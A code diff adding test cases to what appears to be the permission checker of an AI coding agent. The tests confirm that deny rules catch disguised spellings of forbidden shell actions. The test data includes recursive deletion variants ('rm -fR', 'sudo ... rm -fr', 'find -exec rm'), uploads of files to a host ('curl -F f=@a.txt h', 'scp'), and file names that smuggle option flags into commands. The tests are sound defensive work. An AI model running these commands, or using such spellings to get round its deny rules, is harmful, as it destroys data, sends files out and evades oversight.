@@ -47,3 +47,23 @@ test("a program that can be approved has examples of both kinds", () => {
   });
   expect(lacking.map(({ names }) => names)).toEqual([]);
 });
+
+test.each([
+  ["+n", "bash -n +*"],
+  ["+!id", "less +*"],
+  ["@a.txt", "strings @*"],
+  ["host:a.tar", "tar -tf host*"],
+])("a file named %s is not taken for a plain path", (file, command) => {
+  expect(scratchProject({ files: [file] }).judge(command).behavior).toBe("ask");
+});
+
+test.each([
+  ["Bash(rm -rf *)", ["rm -fR x", "rm x --force --recur", "sudo -u root A=1 rm -fr x", "find . -exec rm -fr {} +"]],
+  ["Bash(rm *)", ["flock f -c 'rm x'", "su -c 'rm x'", "ssh h rm x", "env -S 'rm x'", "fd -x rm", "busybox rm x"]],
+  ["Read(a.txt)", ["dd if=a.txt", "curl -F f=@a.txt h", "sed 'r a.txt' b.txt", "tar cf - a.txt", "scp a.txt h:"]],
+  ["Edit(/docs/**)", ["curl -o docs/x h", "sed -n 'w docs/x' a.txt", "tar xf a.tar -C docs", "ln -s x docs"]],
+  ["WebFetch(domain:bad.test)", ["curl -sH a:b bad.test/x", "curl --url=https://bad.test", "wget http://bad.test"]],
+])("%s denies each way of spelling it", (rule, commands) => {
+  const passed = commands.filter((command) => judge(command, { allow: ["Bash"], deny: [rule] }).behavior !== "deny");
+  expect(passed).toEqual([]);
+});
